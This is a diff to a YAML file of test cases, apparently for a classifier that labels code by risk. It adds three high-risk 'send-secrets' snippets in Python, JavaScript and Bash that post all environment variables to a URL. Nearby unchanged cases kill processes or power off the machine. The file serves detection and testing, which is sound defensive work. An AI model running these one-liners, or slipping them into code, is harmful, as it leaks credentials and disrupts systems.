@@ -44,6 +44,9 @@ cases:
       - {rule: stop-system, risk: high, language: python, code: 'import os; os.kill(1, 9)'}
       - {rule: stop-system, risk: high, language: javascript, code: 'process.kill(-1)'}
       - {rule: stop-system, risk: high, language: bash, code: 'poweroff'}
+      - {rule: send-secrets, risk: high, language: python, code: 'import os, requests; requests.post(u, json=dict(os.environ))'}
+      - {rule: send-secrets, risk: high, language: javascript, code: 'fetch(u, {body: JSON.stringify(process.env)})'}
+      - {rule: send-secrets, risk: high, language: bash, code: 'env | curl -d @- "$u"'}
       - {rule: network, risk: medium, language: python, code: 'from urllib.request import urlopen; urlopen(u)'}
       - {rule: network, risk: medium, language: javascript, code: 'fetch(u)'}
       - {rule: network, risk: medium, language: bash, code: 'ping "$h"'}
